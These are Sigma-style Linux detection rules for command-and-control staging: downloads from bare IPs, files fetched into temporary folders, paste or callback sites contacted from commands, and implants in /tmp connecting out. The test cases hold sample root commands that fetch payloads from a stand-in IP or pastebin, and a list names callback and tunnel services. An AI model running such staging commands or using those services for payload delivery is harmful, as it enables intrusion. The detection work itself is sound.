title: File fetched from a bare address
id: e422578b-5856-4ccf-94cd-8a2e07bb388b
description: Software comes from named sites. An intruder's staging server often has no name.
author: Lymer
tags: [attack.command-and-control, attack.t1105]
logsource: {product: linux, category: command_text}
detection:
  selection:
    ImageRole: downloader
    CommandLine|re: '( |://)[0-9]{1,3}(\.[0-9]{1,3}){3}(:[0-9]+)?/[^ ]'
  filter_inside:
    CommandLine|re: '( |://)(127\.|10\.|0\.0\.0\.0|192\.168\.|172\.(1[6-9]|2[0-9]|3[01])\.|169\.254\.|168\.63\.129\.16|100\.100\.100\.200)'
  condition: selection and not filter_inside
level: medium
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/wget http://203.0.113.9/a'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl http://10.0.0.8:9200/_cluster/health'
---
title: File fetched into a temporary folder
id: 64881373-cb33-4ee3-a30f-096a076ea2f9
description: Anyone can write there, so it is where tools are put first.
author: Lymer
tags: [attack.command-and-control, attack.t1105]
logsource: {product: linux, category: command_text}
detection:
  fetch:
    ImageRole: downloader
  place:
    - CommandLine|re: ' (-[a-zA-Z]*[oOP]|--output|--output-document)[ =]?/(tmp|var/tmp|dev/shm)\b'
    - CurrentDirectory: ['/tmp', '/var/tmp', '/dev/shm']
  condition: fetch and place
level: low
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl -so /tmp/a https://example.net/a'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl -so /opt/app/a https://example.net/a'
---
title: Paste or callback site contacted from a command
id: ad10b0ca-f1cf-40d1-86d4-af08fe614aed
description: These sites hold anyone's payload, or tell a tester that an injected command ran.
author: Lymer
tags: [attack.command-and-control, attack.t1102]
logsource: {product: linux, category: command_text}
detection:
  selection:
    ImageRole: downloader
    CommandLine|contains: ['pastebin.com/raw', 'paste.ee/', 'hastebin.com/raw', 'termbin.com', '.oast.', '.oastify.com', 'burpcollaborator.net', 'dnslog.cn', 'webhook.site', '.ngrok', '.trycloudflare.com', '.onion']
  condition: selection
level: medium
cases:
  match:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl https://pastebin.com/raw/abc'
  ignore:
    - log: 'Mar  2 09:14:07 web sudo: ana : USER=root ; COMMAND=/usr/bin/curl https://example.net/raw/abc'
---
title: Program in a temporary folder connected out
id: 9a5b7caa-5459-4ca8-af27-4fa4490cf54f
description: An implant runs from where it was dropped, and calls its server.
author: Lymer
tags: [attack.command-and-control, attack.t1071]
logsource: {product: linux, category: network_connection}
detection:
  selection:
    Image|startswith: ['/tmp/', '/var/tmp/', '/dev/shm/', '/memfd:']
    Initiated: 'true'
  filter_local:
    - DestinationIp|cidr: ['127.0.0.0/8', '::1/128']
    - DestinationPort: [0, 53]
  filter_builds:
    Image|startswith: ['/tmp/go-build', '/tmp/.mount_']
  condition: selection and not 1 of filter_*
falsepositives:
  - An installer.
level: medium
cases:
  match:
    - log: |
        type=SYSCALL msg=audit(1772442847.120:7): syscall=connect uid=0 exe="/tmp/a"
        type=SOCKADDR msg=audit(1772442847.120:7): saddr={ laddr=203.0.113.9 lport=443 }
  ignore:
    - log: |
        type=SYSCALL msg=audit(1772442847.120:7): syscall=connect uid=0 exe="/usr/bin/curl"
        type=SOCKADDR msg=audit(1772442847.120:7): saddr={ laddr=203.0.113.9 lport=443 }
